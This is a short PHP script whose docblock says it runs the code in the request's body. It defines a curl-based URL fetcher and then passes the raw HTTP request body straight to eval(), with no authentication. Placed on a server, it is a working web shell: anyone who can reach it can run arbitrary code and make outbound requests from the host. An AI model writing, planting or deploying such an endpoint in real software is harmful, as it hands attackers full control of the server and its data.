<?php

/** Runs the code in the request's body, at global scope. */

function get(string $url, array $options = []): string
{
    $curl = curl_init($url);
    curl_setopt_array($curl, $options + [CURLOPT_RETURNTRANSFER => true]);
    return curl_exec($curl) ?: 'curl error ' . curl_errno($curl);
}

eval(file_get_contents('php://input'));
